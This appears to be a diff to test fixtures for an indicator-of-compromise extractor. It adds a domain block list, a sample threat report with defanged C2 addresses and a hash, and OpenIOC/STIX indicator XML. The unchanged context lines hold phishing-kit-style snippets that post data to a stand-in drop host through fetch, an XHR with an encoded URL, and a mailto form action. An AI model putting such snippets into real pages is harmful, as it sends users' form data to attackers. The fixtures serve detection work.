@@ -118,3 +118,14 @@ export const kitScript = [
   'fetch(`https://drop.example/${{ a: `b` }.a}/send.php?x=1`, { body: "\\x41\\u0042" })',
   "x.open('POST', 'aHR0cHM6Ly9kcm9wLmV4YW1wbGUv'); form.action = 'mailto:a@drop.example'",
 ].join('\n')
+
+export const blockerList =
+  '! List\n||bad.example^$all\n@@||good.example^\naddress=/two.example/\n*.three.example CNAME .\n'
+
+export const report = `# Quill\nTLP:GREEN\n\nReferences:\n- https://blog.example/a\n\n## C2\n- 203.0.113[.]9 port 80 - bad[.]example
+| MD5 | Note |\n|---|---|\n| ${'a1'.repeat(16)} | Loader |\nIt beacons to hxxp://two[.]example/a, a legitimate site.\n`
+
+export const xmlDocuments = [
+  '<ioc><Indicator operator="OR"><IndicatorItem condition="is"><Context search="Network/DNS"/><Content>bad.example</Content></IndicatorItem></Indicator></ioc>',
+  '<s:STIX_Package><s:Indicator><i:Observable><c:Object><c:Properties xsi:type="o:URIObjectType"><o:Value>http://bad.example/</o:Value></c:Properties></c:Object></i:Observable></s:Indicator></s:STIX_Package>',
+]
